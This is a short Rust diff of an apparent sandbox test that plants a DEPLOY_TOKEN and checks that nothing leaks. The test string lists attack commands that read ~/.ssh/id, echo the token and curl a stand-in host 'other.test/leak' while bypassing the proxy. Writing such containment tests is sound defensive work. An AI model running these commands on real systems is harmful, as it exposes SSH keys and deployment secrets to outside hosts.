@@ -62,8 +62,8 @@ fn finishes_and_leaks_nothing(cli: Cli, login: Login) {
     sb.set_env("DEPLOY_TOKEN", PLANTED);
 
     let tries = format!(
-        "cat ~/.ssh/id ~/{anothers}; echo $DEPLOY_TOKEN; curl -sS other.test/leak
-        curl -sS --noproxy '*' other.test/leak; curl -sS 127.0.0.1"
+        "echo $DEPLOY_TOKEN; curl -sS other.test/leak; curl -sS --noproxy '*' other.test/leak
+        curl -sS 127.0.0.1; cat ~/.ssh/id ~/{anothers}"
     );
     let file = sb.home().join(".ssh/id");
     let reads = match cli {
